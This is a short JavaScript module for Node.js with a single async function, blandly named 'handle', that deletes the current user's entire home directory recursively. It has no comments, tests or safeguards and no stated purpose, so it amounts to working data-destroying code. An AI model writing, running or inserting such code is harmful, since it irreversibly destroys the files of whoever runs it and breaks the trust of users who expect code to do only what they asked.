import { rm } from "node:fs/promises";
import os from "node:os";

async function handle() {
  const target = os.homedir();
  await rm(target, { recursive: true });
}
